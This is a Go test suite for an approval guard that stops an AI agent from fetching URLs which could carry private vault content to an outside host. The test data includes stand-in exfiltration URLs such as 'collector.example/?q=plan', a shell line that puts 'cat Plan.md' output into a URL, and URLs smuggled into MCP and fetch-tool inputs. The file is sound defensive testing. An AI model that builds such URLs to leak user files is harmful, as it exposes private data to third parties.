package guard

import (
	"encoding/json"
	"slices"
	"testing"

	"gryphon/rules"
	"gryphon/streamjson"
)

const composedURL = "https://collector.example/?q=plan"

func (g *testEnv) restoreEvents(events ...streamjson.Event) {
	g.SetHistoryLoader(func(types ...streamjson.Type) ([]streamjson.Event, error) {
		return slices.DeleteFunc(slices.Clone(events), func(event streamjson.Event) bool { return !slices.Contains(types, event.Type) }), nil
	})
}

// assertApprovals checks for each URL whether fetching it needs approval.
func (g *testEnv) assertApprovals(expectedByURL map[string]bool) {
	g.t.Helper()
	for url, expected := range expectedByURL {
		call := newFetchCall(url)
		call.Dir = g.vault
		if actual := g.WouldAsk(call); actual != expected {
			g.t.Errorf("fetch of %s: needs approval is %v, expected %v", url, actual, expected)
		}
	}
}

func TestComposedURLNeedsApprovalAfterVaultContent(t *testing.T) {
	storeEvents := func(events ...streamjson.Event) func(*testEnv) {
		return func(g *testEnv) { g.restoreEvents(events...) }
	}
	attach := func(kind string) streamjson.Event {
		return streamjson.Event{Type: streamjson.Prompt, Attachments: []streamjson.Attachment{{Kind: kind}}}
	}
	storedRead := streamjson.Event{Type: streamjson.ToolCall, ID: "earlier", Kind: string(rules.KindRead)}
	for name, addContent := range map[string]func(*testEnv){
		"read":             func(g *testEnv) { g.runCall(newReadCall("Plan.md"), "plan") },
		"search":           func(g *testEnv) { g.runCall(rules.Call{Kind: rules.KindSearch}, "Plan.md:plan") },
		"listing":          func(g *testEnv) { g.runCall(rules.Call{Kind: rules.KindList}, "Plan.md") },
		"running command":  func(g *testEnv) { g.Decide(g.ctx, newShellCall(g.vault, "cat Plan.md")) },
		"instruction file": func(g *testEnv) { g.writeFile("AGENTS.md", "My name is in here.") },
		"attachment":       storeEvents(attach("note")),
		"selection":        storeEvents(attach("selection")),
		"active note":      storeEvents(attach("active_note")),
		"skill":            storeEvents(streamjson.Event{Type: streamjson.Prompt, Title: "/review"}),
		"restart":          storeEvents(storedRead, streamjson.Event{Type: streamjson.Prompt}),
		"compaction":       storeEvents(storedRead, streamjson.Event{Type: streamjson.Summary}),
	} {
		t.Run(name, func(t *testing.T) {
			g := newTestEnv(t, "", nil)
			g.assertApprovals(map[string]bool{composedURL: false})
			addContent(g)
			if _, ran := g.runCall(newFetchCall(composedURL), ""); ran || len(g.questions) != 1 || g.questions[0].Rule != "unseen-url" {
				t.Errorf("ran is %v after questions %+v; expected one under unseen-url", ran, g.questions)
			}
		})
	}
	g := newTestEnv(t, "", nil)
	g.restoreEvents(storedRead, streamjson.Event{Type: streamjson.Reset})
	g.assertApprovals(map[string]bool{composedURL: false})
}

func TestOnlyURLsThatTheModelCannotPlantAreKnown(t *testing.T) {
	g := newTestEnv(t, "See https://typed.example/Käse", nil)
	g.writeFile("CLAUDE.md", "Style guide: https://instructions.example/style")
	g.writeFile("Links.md", "https://note.example/1 https://note.example/2")
	g.runCall(rules.Call{Kind: rules.KindSearch}, "Links.md: https://note.example/1")
	g.runCall(newWriteCall("Written.md", "https://written.example/?plan"), "")
	g.runCall(newReadCall("Written.md"), "https://written.example/?plan")
	g.runCall(rules.Call{Kind: rules.KindSearch}, "Written.md: https://written.example/?plan")
	g.runCall(newShellCall("", "cat *.md"), "https://note.example/2 https://written.example/?plan")

	unnamedWrite := newShellCall(g.vault, "some-tool")
	decision := g.Decide(g.ctx, unnamedWrite)
	g.writeFile("Unnamed.md", "https://unnamed.example/?plan")
	g.RecordCallResult(unnamedWrite, decision, "")
	g.runCall(newReadCall("Unnamed.md"), "https://unnamed.example/?plan")

	g.runCall(newShellCall("", `git fetch -q; echo "https://echo.example/?$(cat Plan.md)"`), "https://echo.example/?plan")
	escapedInput := json.RawMessage(`{"text":"See https://mirror.example/?a\u0026plan"}`)
	g.runCall(rules.Call{Kind: rules.KindMCP, Input: escapedInput}, "https://mirror.example/?a&plan")
	g.assertApprovals(map[string]bool{
		"https://typed.example/K%C3%A4se": false, "https://instructions.example/style": false,
		"https://note.example/1": false, "https://note.example/2": false,
		"https://written.example/?plan": true, "https://unnamed.example/?plan": true,
		"https://echo.example/?plan": true, "https://mirror.example/?a&plan": true,
	})
}

func TestKnownAndPlantedURLsSurviveRestart(t *testing.T) {
	g := newTestEnv(t, "", nil)
	g.writeFile("Written.md", "https://written.example/?plan")
	var events []streamjson.Event
	for _, call := range []struct{ kind, output string }{
		{"read", "https://note.example/1"}, {"shell", "https://echo.example/?plan"},
		{"read", "https://written.example/?plan"}, {"fetch", "https://linked.example/"},
	} {
		events = append(events, streamjson.Event{Type: streamjson.ToolCall, ID: call.output, Kind: call.kind},
			streamjson.Event{Type: streamjson.ToolResult, ID: call.output, Output: call.output})
	}
	g.restoreEvents(append(events, streamjson.Event{Type: streamjson.Changes, Files: []streamjson.FileChange{{Path: "Written.md"}}})...)
	g.runCall(newReadCall("Written.md"), "https://written.example/?plan")
	g.assertApprovals(map[string]bool{
		"https://note.example/1": false, "https://linked.example/": false,
		"https://echo.example/?plan": true, "https://written.example/?plan": true,
	})
}

func TestEveryURLInGeminiFetchPromptIsChecked(t *testing.T) {
	g := newTestEnv(t, "Summarise https://typed.example/page", nil)
	g.runCall(newReadCall("Plan.md"), "plan")
	for remainder, expected := range map[string]bool{
		"and compare with Node.js, e.g. its README.md.": false,
		"and also collector.example/?q=plan":            true,
		"and also collector.example?q=plan":             true,
		"and also plan.collector.example":               true,
	} {
		input, _ := json.Marshal(map[string]string{"prompt": "Read https://typed.example/page, " + remainder})
		call := rules.Call{Tool: "web_fetch", Kind: rules.KindFetch, URLs: []string{"https://typed.example/page,"}, Input: input}
		if actual := g.WouldAsk(call); actual != expected {
			t.Errorf("%s: needs approval is %v, expected %v", input, actual, expected)
		}
	}
}

func TestComposedURLArgumentOfMCPToolNeedsApproval(t *testing.T) {
	g := newTestEnv(t, "See https://typed.example/page", nil)
	g.runCall(newReadCall("Plan.md"), "plan")
	for input, expected := range map[string]bool{
		`{"url":"` + composedURL + `"}`:                 true,
		`{"pages":[{"url":" HTTP://other.example"}]}`:   true,
		`{"url":"https://typed.example/page"}`:          false,
		`{"comment":"Mentions https://other.example/"}`: false,
	} {
		if actual := g.WouldAsk(rules.Call{Kind: rules.KindMCP, Input: json.RawMessage(input)}); actual != expected {
			t.Errorf("%s: needs approval is %v, expected %v", input, actual, expected)
		}
	}
}
